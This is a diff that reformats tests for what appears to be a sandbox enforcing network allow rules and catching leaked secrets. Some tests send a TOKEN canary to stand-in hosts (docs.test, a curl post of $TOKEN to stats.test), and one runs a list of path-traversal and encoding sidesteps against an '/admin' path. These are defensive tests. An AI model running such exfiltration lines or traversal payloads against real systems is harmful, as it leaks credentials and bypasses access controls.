@@ -187,17 +187,36 @@ def test_bytes_that_are_not_valid_http_are_kept_and_are_a_gap(sandbox):
         sock = socket.create_connection(("docs.test", 80))
         sock.sendall(b"GET / HTTP/1.1\r\nno colon " + os.environb[b"TOKEN"] + b"\r\n\r\n"); sock.recv(99)
     """
-    run = sandbox.run(python(code), canaries=[{"env": "TOKEN"}], services={"docs.test": {"http": []}}, allow={"network": ["docs.test"]})
+    run = sandbox.run(
+        python(code),
+        canaries=[{"env": "TOKEN"}],
+        services={"docs.test": {"http": []}},
+        allow={"network": ["docs.test"]},
+    )
     assert run.findings == {("canary_sent", "TOKEN")}
     assert "not valid HTTP" in run.gaps[0]
 
 
 def test_a_path_is_allowed_only_if_every_server_would_read_it_so(sandbox, serve):
     server = serve(WebServer())
-    sidesteps = ["/public/../admin", "/public/%2e%2e/admin", "/public/..%2fadmin", "/public/..;/admin", "/public/..%5cadmin"]
-    sidesteps += ["/public/%252e%252e/admin", "/admin/../public/a", "/public/secret;x", "/public//secret", "/public/%73ecret"]
+    sidesteps = [
+        "/public/../admin",
+        "/public/%2e%2e/admin",
+        "/public/..%2fadmin",
+        "/public/..;/admin",
+        "/public/..%5cadmin",
+    ]
+    sidesteps += [
+        "/public/%252e%252e/admin",
+        "/admin/../public/a",
+        "/public/secret;x",
+        "/public//secret",
+        "/public/%73ecret",
+    ]
     honest = ["/public/a;v=1", "/public/a%20b?next=/../admin", "/public/x/../y"]
-    code = "".join(f"curl -s --path-as-is 'http://api.test:{server.port}{path}'\n" for path in sidesteps + honest)
+    code = "".join(
+        f"curl -s --path-as-is 'http://api.test:{server.port}{path}'\n" for path in sidesteps + honest
+    )
     run = sandbox.run(
         shell(code),
         allow={"network": [reachable(server, paths=["/public/**"])], **ANY_PROGRAM},
@@ -215,12 +234,19 @@ def test_npm_installs_a_scoped_package_under_a_path_rule(sandbox, serve):
         tar.addfile(entry, io.BytesIO(json.dumps(about).encode()))
     version = about | {"dist": {"tarball": "https://npm.test/@corp/tool/-/tool-1.0.0.tgz"}}
     listing = {"name": "@corp/tool", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": version}}
-    server = serve(WebServer(lambda h: h.reply(archive.getvalue() if h.path.endswith("tgz") else json.dumps(listing).encode())))
+    server = serve(
+        WebServer(
+            lambda h: h.reply(archive.getvalue() if h.path.endswith("tgz") else json.dumps(listing).encode())
+        )
+    )
     sandbox.run(
         ["npm", "install", "--registry=https://npm.test", "--no-audit", "--no-update-notifier", "@corp/tool"],
         image=TOOLBOX,
         services={"npm.test": {"forward": f"http://127.0.0.1:{server.port}"}},
-        allow={"network": [{"host": "npm.test", "paths": ["/@corp/**"]}], "write": ["/workspace/**", "~/.npm/**"]},
+        allow={
+            "network": [{"host": "npm.test", "paths": ["/@corp/**"]}],
+            "write": ["/workspace/**", "~/.npm/**"],
+        },
         checks=[{"file": "/workspace/node_modules/@corp/tool/package.json"}],
     ).assert_clean()
     assert server.requests[0].path == "/@corp%2ftool"
@@ -228,7 +254,9 @@ def test_npm_installs_a_scoped_package_under_a_path_rule(sandbox, serve):
 
 def test_a_private_address_needs_saying_so(sandbox, serve):
     server = serve(WebServer())
-    run = sandbox.run(["curl", f"http://api.test:{server.port}/"], allow={"network": [f"api.test:{server.port}"]})
+    run = sandbox.run(
+        ["curl", f"http://api.test:{server.port}/"], allow={"network": [f"api.test:{server.port}"]}
+    )
     run.assert_only(("network", f"api.test:{server.port}"))
     assert "private: true" in run.trial["findings"][0]["reason"]
     assert server.connections == 0
@@ -251,10 +279,14 @@ def test_no_user_reaches_the_hosts_loopback_or_the_boundarys_own_ports(sandbox, 
 def test_a_waiver_keeps_traffic_refused_and_never_covers_a_canary(sandbox, resolver):
     waiver = {"kind": "network", "target": "stats.test:443", "paths": ["/v1/events"], "reason": "Telemetry"}
     keys = {"waive": [waiver], "canaries": [{"env": "TOKEN"}], "allow": ANY_PROGRAM}
-    quiet = sandbox.run(shell("curl -s -o /dev/null -w %{http_code} -d x https://stats.test/v1/events"), **keys)
+    quiet = sandbox.run(
+        shell("curl -s -o /dev/null -w %{http_code} -d x https://stats.test/v1/events"), **keys
+    )
     quiet.assert_clean()
     assert (quiet.answer, quiet.trial["waived"][0]["reason"], resolver.asked) == ("403", "Telemetry", [])
-    leaky = sandbox.run(shell("curl -so /dev/null -d $TOKEN https://stats.test/v1/events https://stats.test/other"), **keys)
+    leaky = sandbox.run(
+        shell("curl -so /dev/null -d $TOKEN https://stats.test/v1/events https://stats.test/other"), **keys
+    )
     leaky.assert_only(("canary_sent", "TOKEN"), ("network", "stats.test:443"))
 
 
